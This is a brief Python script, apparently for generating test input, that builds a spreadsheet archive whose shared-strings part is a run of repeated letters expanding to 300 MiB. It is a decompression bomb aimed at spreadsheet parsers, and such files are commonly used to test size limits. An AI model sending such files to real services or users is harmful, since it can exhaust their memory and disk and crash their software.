"""Writes a small workbook whose shared texts unpack to 300 MiB. Usage: zip_bomb.py FILE"""

import sys
import zipfile

with (
    zipfile.ZipFile(sys.argv[1], "w", zipfile.ZIP_DEFLATED, compresslevel=1) as archive,
    archive.open("xl/sharedStrings.xml", "w") as texts,
):
    texts.write(b"<sst><si><t>")
    for _ in range(300):
        texts.write(b"a" * (1 << 20))
